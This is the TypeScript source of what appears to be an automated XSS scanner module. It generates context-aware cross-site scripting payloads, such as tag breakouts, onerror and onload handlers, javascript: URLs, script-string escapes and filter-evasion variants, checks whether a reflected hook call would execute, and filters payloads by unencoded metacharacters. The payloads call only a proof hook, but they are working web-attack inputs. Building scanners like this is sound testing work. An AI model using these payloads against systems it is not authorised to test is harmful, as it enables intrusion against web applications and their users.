import { unescape as percentDecode } from 'node:querystring';
import { Script } from 'node:vm';
import {
  findOpenDelimiter,
  findReflectionContexts,
  RAW_TEXT_ELEMENTS,
  type ReflectionContext,
} from '../analysis/reflection-contexts.ts';
import { HOOK_CALL } from '../proof/assertions/script-ran.ts';
import { XSS_HOOK_NAME } from '../proof/page-script.ts';

const URL_ATTRIBUTES = /^(?:a href|area href|i?frame src|form action|(?:button|input) formaction)$/;
export const NAVIGATION_PATTERN = /location\s*(?:=|\.(?:href\s*=|assign|replace))|\bnavigate\(/;
/** The second is for filters that look for lower-case names or for one well-known tag. */
export const ELEMENT_PAYLOADS = [`<img src=x onerror=${HOOK_CALL}>`, `<sVg/oNloAd=${HOOK_CALL}>`];

/** A payload for an input. It is appended to the input's value unless `replacesValue` is set. */
export interface XssPayload {
  text: string;
  replacesValue?: boolean;
}

type AttributeContext = Extract<ReflectionContext, { in: 'attribute' }>;
const isScriptUrl = ({ tag, name, before }: AttributeContext) =>
  URL_ATTRIBUTES.test(`${tag} ${name}`) && /^\s*javascript:/i.test(before);

/** Returns payloads that break out of the string or comment that is open at the end of `before` and call the hook. */
function buildScriptBreakouts(before: string): string[] {
  const delimiter = findOpenDelimiter(before);
  if (delimiter === '//') return [`\n${HOOK_CALL}//`];
  if (delimiter === '/*') return [`*/${HOOK_CALL}/*`, `*/-${HOOK_CALL}/*`];
  if (delimiter === '`') return [`\${${HOOK_CALL}}`];
  // The second is for an application that escapes the quote and forgets the backslash.
  if (delimiter)
    return [
      `${delimiter}-${HOOK_CALL}-${delimiter}`,
      ...['', ')', '}', '})'].map((suffix) => `\\${delimiter}-${HOOK_CALL}${suffix}//`),
    ];
  return [];
}

export const buildScriptPayloads = (before: string): XssPayload[] =>
  findOpenDelimiter(before)
    ? buildScriptBreakouts(before).map((text) => ({ text }))
    : [HOOK_CALL, `1-${HOOK_CALL}`, `a;${HOOK_CALL};a`, `a=${HOOK_CALL};var b`].map((text) => ({
        text,
        replacesValue: true,
      }));

/** Returns payloads for a string that the surrounding script may evaluate or navigate to. */
function buildStringSinkPayloads({ before, after }: ReflectionContext): string[] {
  if (!/^["'`]$/.test(findOpenDelimiter(before))) return [];
  const surroundingCode = before.slice(-200) + after.slice(0, 500);
  return [
    ...(/\b(?:eval|Function)\(|set(?:Timeout|Interval)\(\s*["']/.test(surroundingCode) ? [HOOK_CALL] : []),
    ...(NAVIGATION_PATTERN.test(surroundingCode) ? [`javascript:${HOOK_CALL}`] : []),
  ];
}

function buildEventHandlerAttributes({ tag, attributes }: Pick<AttributeContext, 'tag' | 'attributes'>): string[] {
  const isHidden = attributes.type === 'hidden' || /^(?:meta|link)$/.test(tag);
  const firesLoadEvent = /^(?:body|i?frame|frameset|img|link|style)$/.test(tag);
  return [
    ...(firesLoadEvent ? [`onerror=${HOOK_CALL} onload=${HOOK_CALL}`] : []),
    isHidden
      ? `style=display:block;content-visibility:auto oncontentvisibilityautostatechange=${HOOK_CALL}`
      : `onmouseover=${HOOK_CALL}`,
  ];
}

function buildAttributePayloads(context: AttributeContext, valuePrefix: string): XssPayload[] {
  const { tag, name, quote, before } = context;
  const isAtValueStart = before.trim() === valuePrefix.trim() || before.trim() === '';
  const closingTag = RAW_TEXT_ELEMENTS.has(tag) || tag === 'script' ? `</${tag}>` : '';
  return [
    ...(name.startsWith('on') || isScriptUrl(context) ? buildScriptPayloads(before) : []),
    ...(isAtValueStart && URL_ATTRIBUTES.test(`${tag} ${name}`)
      ? [{ text: `javascript:${HOOK_CALL}`, replacesValue: true }]
      : []),
    ...(isAtValueStart && tag === 'script' && name === 'src'
      ? [{ text: `data:,${HOOK_CALL}`, replacesValue: true }]
      : []),
    ...(name === 'srcdoc' ? ELEMENT_PAYLOADS.map((text) => ({ text })) : []),
    ...(tag === 'script' && name !== 'src' ? [{ text: `${quote || 'x'} src=data:,${HOOK_CALL} x=${quote}` }] : []),
    ...ELEMENT_PAYLOADS.map((element) => ({ text: `${quote}>${closingTag}${element}` })),
    ...buildEventHandlerAttributes(context).map((attribute) => ({ text: `${quote || 'x'} ${attribute} x=${quote}` })),
  ];
}

/**
 * Returns the payloads that could call the hook from `context`, most likely first. `valuePrefix` precedes the marker.
 */
export function buildXssPayloads(context: ReflectionContext, valuePrefix: string): XssPayload[] {
  const buildElementPayloads = (prefix: string) => ELEMENT_PAYLOADS.map((element) => ({ text: `${prefix}${element}` }));
  switch (context.in) {
    case 'text':
      return buildElementPayloads(RAW_TEXT_ELEMENTS.has(context.tag) ? `</${context.tag}>` : '');
    case 'comment':
      return buildElementPayloads('-->');
    case 'script':
      return [
        ...buildElementPayloads('</script>').slice(0, 1),
        ...buildScriptPayloads(context.before),
        ...buildElementPayloads('</sCript >').slice(1),
        ...buildStringSinkPayloads(context).map((text) => ({ text, replacesValue: true })),
      ];
    case 'tag':
      return [
        ...buildElementPayloads('x>'),
        { text: `img src=x onerror=${HOOK_CALL} onmouseover=${HOOK_CALL} x`, replacesValue: true },
      ];
    case 'attribute':
      return buildAttributePayloads(context, valuePrefix);
  }
}

/** Compiles `code` without running it. A script with a syntax error does not run in the browser either. */
function isValidJavaScript(code: string): boolean {
  try {
    new Script(`(async function () {${code}\n})`);
    return true;
  } catch {
    // `Script` cannot compile module syntax, so modules are left to the browser to verify.
    return /^\s*(?:import|export)\b/m.test(code);
  }
}

/** Whether `html` has the hook call in an executable context. Pages that do not are never opened in the browser. */
export function hasExecutableHookCall(html: string, nonce: string): boolean {
  const call = `${XSS_HOOK_NAME}(${nonce})`;
  const isExecutable = (before: string, after: string) =>
    (findOpenDelimiter(before) === '' || before.endsWith('${')) && isValidJavaScript(`${before}${call}${after}`);
  return findReflectionContexts(html, call).some((context) => {
    const { before, after } = context;
    if (context.in === 'script') {
      return (
        isExecutable(before, after) ||
        (/["'`](?:javascript:)?$/.test(before) && buildStringSinkPayloads(context).length > 0)
      );
    }
    if (context.in !== 'attribute') return false;
    if (context.name === 'srcdoc') return hasExecutableHookCall(`${before}${call}${after}`, nonce);
    if (context.tag === 'script' && context.name === 'src') return before.startsWith('data:');
    if (isScriptUrl(context)) return isExecutable(percentDecode(before), percentDecode(after));
    return context.name.startsWith('on') && isExecutable(before, after);
  });
}

/** Whether `html` shows the double quote or the `<` of the metacharacters that followed `marker` unencoded. */
export const hasUnencodedMetacharacter = (html: string, marker: string) =>
  new RegExp(`${marker}(?:[^\\s<"]{0,12}"|\\S{0,24}<\\\\)`).test(html);

const MAX_PAYLOADS = 12;

/**
 * Returns the payloads to send for `contexts`. `reflectedHtml` is the response to the metacharacter probe: a character
 * that is encoded in every reflection excludes the payloads that depend on it.
 */
export function selectXssPayloads(
  contexts: ReflectionContext[],
  valuePrefix: string,
  reflectedHtml: string,
  metacharacterMarker: string,
): string[] {
  const reflections = [
    ...reflectedHtml.matchAll(new RegExp(`${metacharacterMarker}(.{0,60}?)${metacharacterMarker}`, 'gis')),
  ].map(([, reflection]) => reflection ?? '');
  const isReflectedUnencoded = (character: string) =>
    reflections.length === 0 || reflections.some((reflection) => reflection.includes(character));
  const payloads = contexts.flatMap((context) => {
    // A browser decodes an attribute before it reads the script or markup in it.
    const quote = context.in === 'attribute' ? context.quote : '';
    const isUsable = ({ text }: XssPayload) =>
      (!text.includes('<') || isReflectedUnencoded('<') || (context.in === 'attribute' && context.name === 'srcdoc')) &&
      (!quote || !text.startsWith(quote) || isReflectedUnencoded(quote) || text.startsWith(`${quote}-`));
    return buildXssPayloads(context, valuePrefix)
      .filter(isUsable)
      .map(({ text, replacesValue }) => (replacesValue ? text : valuePrefix + text));
  });
  return [...new Set(payloads)].slice(0, MAX_PAYLOADS);
}
